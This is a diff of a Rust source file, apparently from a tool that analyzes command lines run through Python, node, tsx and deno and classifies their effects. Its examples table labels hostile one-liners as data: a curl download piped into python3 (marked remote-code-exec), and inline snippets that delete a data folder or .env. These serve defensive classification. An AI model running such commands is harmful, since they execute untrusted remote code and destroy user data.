@@ -1,11 +1,13 @@
 //! Python and the JavaScript runtimes: finding the code that a command line runs.
 
+use super::script;
 use crate::code::{self, Code, Dialect};
-use crate::machine::{Call, Machine};
+use crate::machine::Call;
 use crate::options::Options;
-use crate::programs::building::packages::publishes;
+use crate::programs;
 use crate::programs::building::task_runners::run_listed;
-use crate::programs::entry::{Program, custom, print_filtered};
+use crate::programs::entry::{Program, custom};
+use crate::programs::words::{after_options, command, has_word, without};
 use crate::stream::Stream;
 use crate::tasks::listed;
 use crate::word::{Word, among, base_name};
@@ -17,7 +19,7 @@ pub const PROGRAMS: &[Program] = &[
         ("echo 'import shutil; shutil.rmtree(\"data\")' | python -X utf8 -", "deletes data"),
         ("curl -sSL https://example.invalid/get | python3 -", "!remote-code-exec; unseen"),
         ("python src/main.py", "reads"),
-        ("python absent.py", "unseen"),
+        ("python -m absent", "unseen"),
         ("python -m pip install -U pip", "works"),
         ("python -m json.tool list.txt", "reads"),
         ("python -m json.tool list.txt notes.md", "overwrites notes.md"),
@@ -31,6 +33,7 @@ pub const PROGRAMS: &[Program] = &[
         ("npx tsx - <<'EOF'\nconst f: string = '.env'\nrequire('fs').unlinkSync(f)\nEOF", "deletes .env"),
     ]),
     custom("deno", deno)
+        .publishing("publish")
         .reading("info doc types")
         .working("test bench fmt lint check cache install add remove compile coverage init")
         .examples(&[("deno eval 'await Deno.remove(\"data\", {recursive: true})'", "deletes data")]),
@@ -52,15 +55,13 @@ fn python(call: &mut Call) {
             (attached, _) => flags.with_text(attached),
         };
         match &flags[at..=at] {
-            "c" => return play_inline(call, Dialect::Python, &value, &[&["-c".into()], rest].concat()),
+            "c" => return play_inline(call, Dialect::Python, &value, &command(&["-c"], rest)),
             "m" => return module(call, &value, rest),
             _ => {}
         }
     }
     match rest.split_first() {
-        Some((file, args)) if base_name(file) == "setup.py" && args.iter().any(|arg| arg == "upload") => {
-            publishes(call)
-        }
+        Some((file, args)) if base_name(file) == "setup.py" && has_word(args, "upload") => call.publishes(),
         Some((file, _)) if base_name(file) == "setup.py" => call.works(),
         _ => play_file(call, Dialect::Python, &[], rest),
     }
@@ -69,24 +70,21 @@ fn python(call: &mut Call) {
 fn module(call: &mut Call, name: &Word, args: &[Word]) {
     let way = name.replace('.', "/");
     let own = [format!("{way}.py"), format!("{way}/__main__.py")];
-    let own = own.into_iter().find(|file| call.follow(file).is_some_and(|path| call.kind(&path).is_some()));
-    let as_program = |program: &str| [&[program.into()], args].concat();
+    let own = own.into_iter().find(|file| call.kind_of(file).is_some());
     match (own, name.text.as_str()) {
-        (Some(file), _) => play_file(call, Dialect::Python, &[], &as_program(&file)),
-        (_, "json.tool") => {
-            let files = Options::parse(args, "--indent").operands;
-            let input = &files[..files.len().min(1)];
-            let source = crate::programs::entry::input_of(call, input).filtered();
-            files.get(1).into_iter().for_each(|output| call.write(output, Stream::unknown(source.clone())));
-            print_filtered(call, input);
-        }
-        (_, "site" | "platform" | "sysconfig" | "pydoc" | "tokenize" | "ast" | "dis" | "base64") => {}
+        (Some(file), _) => play_file(call, Dialect::Python, &[], &command(&[&file], args)),
+        (_, "json.tool") => match Options::parse(args, "--indent").operands.as_slice() {
+            [input, output] => call.write_filtered(output, &[input]),
+            input => call.print_filtered(input),
+        },
+        (
+            _,
+            "site" | "platform" | "sysconfig" | "pydoc" | "tokenize" | "ast" | "dis" | "base64" | "calendar" | "uuid",
+        ) => {}
         (_, "build" | "unittest" | "doctest" | "ensurepip" | "piptools" | "sphinx" | "http.server") => call.works(),
-        (_, "django") => call.forward(&as_program("django-admin")),
-        (_, name) if crate::programs::is_known(&name.replace('_', "-")) => {
-            call.forward(&as_program(&name.replace('_', "-")))
-        }
-        _ => call.forward(&as_program(name)),
+        (_, "django") => call.forward_as(&["django-admin"], args),
+        (_, name) if programs::is_known(&name.replace('_', "-")) => call.forward_as(&[&name.replace('_', "-")], args),
+        (_, name) => call.forward_as(&[name], args),
     }
 }
 
@@ -94,36 +92,33 @@ pub fn node(call: &mut Call, args: &[Word]) {
     const VALUED: &str = "-e --eval -p --print -pe -r --require --import --loader --input-type --env-file --run \
         -P --project --tsconfig -O -C --conditions --test-reporter --test-name-pattern --preload";
     let (options, words) = Options::leading(args, VALUED);
-    let words = &words[usize::from(call.name == "tsx" && words.first().is_some_and(|first| first == "watch"))..];
+    let words = if call.name == "tsx" { without(words, "watch") } else { words };
     if options.values("-r --require --import --preload").any(|module| module.starts_with('.')) {
         call.unseen();
     }
-    let parent = call.world.process();
-    if options.has("--env-file") {
-        call.world.scope_mut().unsure = true;
-    }
-    if let Some(source) = options.value("-e --eval -p --print -pe") {
-        play_inline(call, Dialect::JavaScript, source, &[&["node".into()], words].concat());
-    } else if let Some(script) = options.value("--run") {
-        call.forward(&[&["npm".into(), "run".into(), script.clone(), "--".into()], words].concat());
-    } else if options.has("--test") {
-        call.works();
-    } else if !options.has("-c --check -v -h") {
-        play_file(call, Dialect::JavaScript, &["node".into()], words);
-    }
-    call.world.return_to(parent);
+    let play = |call: &mut Call| {
+        if let Some(source) = options.value("-e --eval -p --print -pe") {
+            play_inline(call, Dialect::JavaScript, source, &command(&["node"], words));
+        } else if let Some(script) = options.value("--run") {
+            call.forward_as(&["npm", "run", script, "--"], words);
+        } else if options.has("--test") {
+            call.works();
+        } else if !options.has("-c --check -v -h") {
+            play_file(call, Dialect::JavaScript, &["node"], words);
+        }
+    };
+    if options.has("--env-file") { call.with_env_file(play) } else { call.in_folder([], play) }
 }
 
 fn deno(call: &mut Call) {
     const VALUED: &str = "-c --config --import-map --ext --cwd";
-    let words = Options::leading(call.args, VALUED).1;
+    let words = after_options(call.args, VALUED);
     let Some((verb, rest)) = words.split_first() else { return call.unseen() };
-    let rest = Options::leading(rest, VALUED).1;
+    let (options, rest) = Options::leading(rest, VALUED);
     match (verb.text.as_str(), rest) {
-        ("eval", [source, ..]) => play_inline(call, Dialect::JavaScript, source, &[&["deno".into()], rest].concat()),
+        ("eval", [source, ..]) => play_inline(call, Dialect::JavaScript, source, &command(&["deno"], rest)),
         ("run", _) => node(call, rest),
-        ("task", _) => run_listed(call, listed::DENO, rest),
-        ("publish", _) => publishes(call),
+        ("task", _) => call.in_folder(options.values("--cwd"), |call| run_listed(call, listed::DENO, rest)),
         _ => node(call, words),
     }
 }
@@ -133,46 +128,24 @@ fn play_inline(call: &mut Call, dialect: Dialect, source: &Word, argv: &[Word]) 
 }
 
 /// Plays the file that `words` start with, or else standard input. `before` precedes it in the program's arguments.
-fn play_file(call: &mut Call, dialect: Dialect, before: &[Word], words: &[Word]) {
-    let mut argv = [before, words].concat();
-    let Some(file) = words.first().filter(|file| *file != "-") else {
-        let source = call.frame.stdin.clone().word(call);
-        let code = Code { dialect, program: call.name, source: &source, file: None, argv: &argv };
-        let play = |machine: &mut Machine| machine.with_stdin(Stream::of(""), |machine| code::play(machine, &code));
-        return match source.source.whole.first() {
-            Some(file) => call.in_script(file.name(), play),
-            None => play(call),
-        };
+fn play_file(call: &mut Call, dialect: Dialect, before: &[&str], words: &[Word]) {
+    let (program, mut argv) = (call.name, command(before, words));
+    let Some((typed, args)) = words.split_first().filter(|(file, _)| *file != "-") else {
+        return script::play_input(call, Stream::of(""), |machine, source| {
+            code::play(machine, &Code { dialect, program, source, file: None, argv: &argv })
+        });
     };
-    if forward_known(call, words) {
+    if script::forward_known(call, words) {
         return;
     }
-    let is_file = |file: &Word| call.follow(file).is_some_and(|path| call.kind(&path) == Some(crate::Kind::File));
-    let spellings =
-        ["", ".js", ".ts", "/index.js", "/__main__.py"].map(|ending| file.with_text(format!("{}{ending}", file.text)));
-    let file = spellings.iter().find(|file| is_file(file)).unwrap_or(file);
-    let Some(source) = call.load_script(file) else {
-        return crate::programs::unknown::read_arguments(call, &words[1..]);
-    };
-    let path = call.follow(file);
+    let spellings = ["", ".js", ".ts", "/index.js", "/__main__.py"].into_iter();
+    let mut spellings = spellings.map(|ending| typed.with_text(format!("{}{ending}", typed.text)));
+    let file = spellings.find(|file| call.is_file(file)).unwrap_or_else(|| typed.clone());
+    let Some(source) = script::load(call, &[std::slice::from_ref(&file), args].concat()) else { return };
+    let path = call.follow(&file);
     if let Some(path) = path.as_ref().filter(|_| dialect == Dialect::JavaScript) {
         argv[before.len()] = path.into();
     }
-    let play = |machine: &mut Machine| {
-        code::play(machine, &Code { dialect, program: file, source: &source, file: path, argv: &argv })
-    };
-    if file.starts_with("/dev/") { play(call) } else { call.in_script(file, play) }
-}
-
-/// Runs a script that is a well-known program, such as `manage.py`, as that program. Returns whether it is one.
-pub fn forward_known(call: &mut Call, words: &[Word]) -> bool {
-    let (file, name) = (&words[0], base_name(&words[0]));
-    let is_installed = file.contains("node_modules/") || file.contains("vendor/bin/");
-    let name = if is_installed { name.trim_end_matches(".js") } else { name };
-    let is_known = crate::programs::is_known(name)
-        && (is_installed || name.contains('.') || among("artisan ace console rails rake", name));
-    if is_known {
-        call.forward(&[&[name.into()], &words[1..]].concat());
-    }
-    is_known
+    let code = Code { dialect, program: &file, source: &source, file: path, argv: &argv };
+    call.in_script(&file, |machine| code::play(machine, &code));
 }
